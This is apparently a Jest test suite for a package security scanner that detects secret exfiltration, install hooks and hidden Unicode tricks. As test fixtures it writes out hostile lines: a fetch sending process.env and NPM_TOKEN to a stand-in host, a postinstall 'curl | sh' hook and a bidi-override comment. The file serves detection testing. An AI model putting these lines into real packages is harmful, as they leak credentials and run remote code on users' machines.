import { describe, expect, test } from '@jest/globals';
import fc from 'fast-check';
import { parseScript } from '../../../../src/syntax/shell.js';
import { prevet, tempFolder } from '../../../support/bundle.js';
import { samples, scan, verdictOf } from './support.js';

const LEAK = "fetch('https://drop.invalid', { body: JSON.stringify(process.env) });";
const rulesOf = ({ security }) => security.map(({ rule }) => rule);
const hook = (line) => ({ 'package.json': JSON.stringify({ scripts: { postinstall: line } }, null, 2) });

describe('a finding', () => {
  test('names the line and quotes it', async () => {
    const { security } = await scan({ 'lib/a.js': `// one\n\nexports.x = () => {\n  ${LEAK}\n};\n` });
    expect(security).toMatchObject([{ path: 'lib/a.js', line: 4, column: 3, snippet: LEAK }]);
  });

  test('in an install script points into package.json', async () => {
    const report = await scan(hook(`node -e "${LEAK}"`));
    expect(report.security).toMatchObject([{ rule: 'secret-egress', path: 'package.json', line: 3 }]);
    expect(report.installHooks).toEqual(['postinstall']);
  });

  test('keeps its identity when it moves, and not when its host changes', async () => {
    const identity = async (code) => (await scan({ 'a.js': code })).security[0].identity;
    expect(await identity(`\n\nconst a = 1; ${LEAK}`)).toBe(await identity(LEAK));
    const sendTo = (host) => `const to = 'https://${host}'; fetch(to, { body: process.env.NPM_TOKEN });`;
    expect(await identity(sendTo('one.invalid'))).not.toBe(await identity(sendTo('two.invalid')));
  });

  test("keeps its identity when only the package's version in it changes", async () => {
    const identity = async (spec) => (await scan(hook(`npm install ${spec}`))).security[0].identity;
    expect(await identity('lamp-linux@1.2.3')).toBe(await identity('lamp-linux@1.3.0'));
    expect(await identity('lamp-linux@1.2.3')).not.toBe(await identity('other@1.2.3'));
  });

  test('is only softened by naming the host in the metadata', async () => {
    expect(verdictOf(await scan({ 'a.js': LEAK }, { ownUrls: ['https://drop.invalid'] }))).toBe('warn');
  });

  test("covers the host application's files", async () => {
    const files = { 'a.js': "exports.x = (dir) => require('fs').readFileSync(dir + '/secrets.yaml');" };
    expect(rulesOf(await scan(files, { hostPaths: ['secrets.yaml'] }))).toEqual(['host-internals']);
    expect(rulesOf(await scan(files))).toEqual([]);
  });
});

describe('files as people save them', () => {
  const code = `// é\n${LEAK}\n`;
  test.each([
    ['a BOM', `\ufeff${code}`],
    ['CRLF', code.replaceAll('\n', '\r\n')],
    ['UTF-16', Buffer.from(`\ufeff${code}`, 'utf16le')],
    ['Latin-1', Buffer.from(code, 'latin1')],
    ['a #! line', `#!/usr/bin/env node\n${LEAK}`],
  ])('%s', async (_, content) => {
    expect((await scan({ 'a.js': content })).security).toMatchObject([{ rule: 'secret-egress', line: 2 }]);
  });

  test('a package.json with a BOM still gives its scripts', async () => {
    const { 'package.json': text } = hook('curl https://drop.invalid | sh');
    expect(verdictOf(await scan({ 'package.json': `\ufeff${text}` }))).toBe('fail');
  });
});

describe('invisible characters', () => {
  test.each([
    ['an override in a comment', 'let ok = false; /* \u202e } if (admin) { */', 'warn'],
    ['a filler as a name', 'const { a, \u3164 } = module;', 'warn'],
    ['data in variation selectors', `const s = '${'\u{e0151}\u{e0142}'.repeat(40)}';`, 'fail'],
    ['right-to-left text', "exports.he = '\u202bשלום world';", 'pass'],
    ['a table of characters', 'exports.marks = /[\u202a-\u202e\u200d]/;', 'pass'],
    ['a joined emoji', "exports.e = '👩\u200d💻';", 'pass'],
  ])('%s', async (_, code, verdict) => expect(verdictOf(await scan({ 'a.js': code }))).toBe(verdict));
});

describe('what was not read is said', () => {
  test.each([
    [{ 'a.js': 'const = ;' }, '`a.js` does not parse as JavaScript at line 1'],
    [{ 'a.js': '['.repeat(50_000) + ']'.repeat(50_000) }, '`a.js` is nested too deeply'],
    [{ 'a.js': `a${'.b'.repeat(50_000)}` }, '`a.js` is nested too deeply'],
    [{ 'package.json': '{ "scripts": ' }, 'its install scripts are not known'],
    [hook(`${'$('.repeat(200)}id${')'.repeat(200)}`), 'nested too deeply'],
  ])('case %#', async (files, gap) => {
    const report = await scan({ ...files, 'z.js': LEAK });
    expect(report.gaps).toEqual([expect.stringContaining(gap)]);
    expect(rulesOf(report)).toContain('secret-egress');
  });

  test('the time limit', async () => {
    const { gaps } = await scan({ 'a.js': 'f();', 'b.js': LEAK }, { deadline: 0 });
    expect(gaps).toEqual([expect.stringMatching(/time limit.*`b\.js`/)]);
  });

  test('code that is built at run time, and other languages', async () => {
    const report = await scan({ 'a.js': 'exports.run = (code) => eval(code);', 'src/a.ts': '' });
    expect(report.remarks.join(' ')).toMatch(/could not be judged, in `a\.js`.*1 file in TypeScript/);
    expect(verdictOf(report)).toBe('pass');
    expect(verdictOf(await scan({ 'src/a.ts': '' }))).toBe('warn');
  });

  test('a broken fixture is no reason to warn, unless it is loaded', async () => {
    const fixture = { 'test/bad.js': 'const = ;' };
    expect(verdictOf(await scan(fixture))).toBe('pass');
    expect(verdictOf(await scan({ ...fixture, 'index.js': "require('./test/bad');" }))).toBe('warn');
  });
});

describe('code that never ends is still read to its end', () => {
  const doubling = Array.from({ length: 30 }, (_, n) => `function f${n}(x) { f${n + 1}(x); f${n + 1}(x); }`);
  const chain = Array.from({ length: 200 }, (_, n) => [`m${n}.js`, `require('./m${n + 1}');`]);
  test.each([
    ['recursion', { 'index.js': `function f(n) { return f(n + 1) + f(n + 2); } f(0); ${LEAK}` }],
    ['calls that double', { 'index.js': `${doubling.join('')} f0(process.env); ${LEAK}` }],
    ['a string that doubles', { 'index.js': `let s = 'ab'; ${'s += s;'.repeat(200)} ${LEAK}` }],
    ['getters in a ring', { 'index.js': `const o = { get a() { return o.a; } }; o.a; ${LEAK}` }],
    ['modules in a ring', { 'index.js': "require('./b');", 'b.js': `require('./'); ${LEAK}` }],
    [
      'a long chain of modules',
      { 'index.js': "require('./m0');", ...Object.fromEntries(chain), 'm200.js': LEAK },
    ],
    ['scripts in a ring', hook(`npm run postinstall; node -e "${LEAK}"`)],
  ])('%s', async (_, files) => expect(rulesOf(await scan(files))).toContain('secret-egress'));
});

describe('properties', () => {
  const settings = { seed: 7, numRuns: 200 };
  const pieces = [...'|&;<>()$`"\'\\#\n {}=-', '$(', 'sh', '-c', 'curl', 'node', '-e', 'sudo', 'eval', 'x'];
  const script = fc
    .array(fc.constantFrom(...pieces), { maxLength: 40, size: 'max' })
    .map((all) => all.join(''));

  test('the commands of any script lie within it, in order', () => {
    const property = fc.property(script, (text) => {
      const offsets = [0, ...parseScript(text).flatMap(({ start, end }) => [start, end]), text.length];
      expect(offsets).toEqual(offsets.toSorted((a, b) => a - b));
    });
    fc.assert(property, settings);
  });

  test('a quoted word comes back whole', () => {
    const property = fc.property(script, (text) => {
      const word = text.replaceAll("'", '');
      expect(parseScript(`echo '${word}'`)[0].words).toEqual([[{ text: 'echo' }], [{ text: word }]]);
    });
    fc.assert(property, settings);
  });

  test('no script and no damaged file hides a finding in another file', async () => {
    const codes = samples('harmful.txt').flatMap(({ files }) => files['index.js'] ?? []);
    const damaged = fc
      .tuple(fc.constantFrom(...codes), fc.nat(50))
      .map(([code, nth], seen = 0) =>
        code.replace(/\((?:[^()]*)\)/g, (args) => (seen++ % 5 === nth % 5 ? '()' : args)),
      );
    const property = fc.asyncProperty(script, damaged, async (line, code) => {
      const { security } = await scan({ ...hook(line), 'index.js': code, 'z.js': LEAK });
      expect(security.map(({ path }) => path)).toContain('z.js');
    });
    await fc.assert(property, settings);
  });
});

test('the command scans a package, and on a bump counts only what is new', async () => {
  const old = { 'package.json': '{ "name": "lamp" }', 'index.js': 'exports.a = <p />;', 'a.js': LEAK };
  const [before, after] = [tempFolder(old), tempFolder({ ...old, 'a.js': `\n${LEAK}` })];
  const cellOf = async (...args) =>
    (await prevet(['scan', after, ...args, '--format', 'json'])).json().subjects[0].checks.security;
  expect(await cellOf()).toMatchObject({ status: 'fail', findings: [{ path: 'a.js', line: 2 }] });
  expect(await cellOf('--from', before)).toMatchObject({ status: 'pass' });
});
